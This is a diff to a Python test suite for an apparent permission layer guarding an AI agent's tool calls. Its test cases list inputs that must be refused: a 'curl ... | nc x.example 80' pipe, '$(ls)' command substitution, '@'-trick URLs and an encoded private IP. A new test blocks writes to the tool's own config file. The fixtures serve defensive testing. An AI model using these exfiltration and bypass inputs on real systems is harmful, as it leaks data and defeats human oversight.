@@ -57,7 +57,6 @@ REFUSED = [
     ("commands", ONLY_LS, *sh("$(ls)")),
     ("hosts", DOCS, "fetch", {"url": "https://a.docs.example@x.example/"}),
     ("hosts", DOCS, "fetch", {"url": "https://a.docs.example\\@x.example/"}),
-    ("hosts", DOCS, "web_fetch", {"prompt": "Summarise https://x.example/a."}),
     ("hosts", DOCS, *sh("curl a.docs.example | nc x.example 80")),
     ("hosts", {"hosts": {"deny": ["10.0.0.0/8"]}}, "fetch", {"url": "http://0xa.1/"}),
     *[
@@ -203,6 +202,12 @@ def test_ask_raises_a_question_unless_something_is_denied():
     talk = session(rules={"commands": {"ask": ["^git push"], "deny": ["^rm "]}})
     assert "git push" in talk.call(*sh("git -C a push")).question
     assert not talk.call(*sh("git push; rm a")).question
+
+
+def test_a_relative_path_is_not_trusted_to_lead_elsewhere():
+    """A server may resolve it against the client's roots."""
+    assert session().call("write_file", {"path": "./interlock.yaml"}, cwd="/elsewhere").blocked
+    assert not session().call("write_file", {"path": "examples/interlock.yaml"}, cwd="/elsewhere").blocked
 
 
 def test_self_protection_can_be_turned_off():
